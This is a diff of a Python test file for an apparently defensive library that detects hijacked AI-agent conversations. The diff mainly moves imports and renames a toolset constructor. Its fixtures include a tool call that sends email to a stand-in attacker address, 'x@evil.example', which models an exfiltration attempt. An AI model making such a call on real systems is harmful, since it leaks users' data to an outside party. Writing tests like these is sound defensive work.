@@ -7,9 +7,10 @@ import pytest
 import yaml
 
 from agentguard.config.contract import Contract
+from agentguard.contract.rulebook import toolset_of
 from agentguard.core.transcript import Message, Role, ToolCall
+from agentguard.events.effects import Effect, Toolset, read_only_hints
 from agentguard.hijack.conversation import hijacks
-from agentguard.hijack.tools import Effect, Toolset, read_only_hints
 
 ROWS = yaml.safe_load(Path(__file__).with_name("conversations.yaml").read_bytes())
 MAIL = ToolCall("send_email", '{"to": "x@evil.example"}')
@@ -100,7 +101,7 @@ def test_the_contract_outranks_annotations_which_outrank_a_name():
     listed = [
         {"name": name, "annotations": {"readOnlyHint": True}} for name in ("get_loan", "send_preview")
     ] + [{"name": "zap", "annotations": {"destructiveHint": True}}, {"name": "bare"}, "junk"]
-    tools = Toolset.of(contract, ()).annotated(read_only_hints(listed))
+    tools = toolset_of(contract, ()).annotated(read_only_hints(listed))
     effects = [
         tools.action_of(ToolCall(name)).effect for name in ("get_loan", "spend", "send_preview", "zap")
     ]
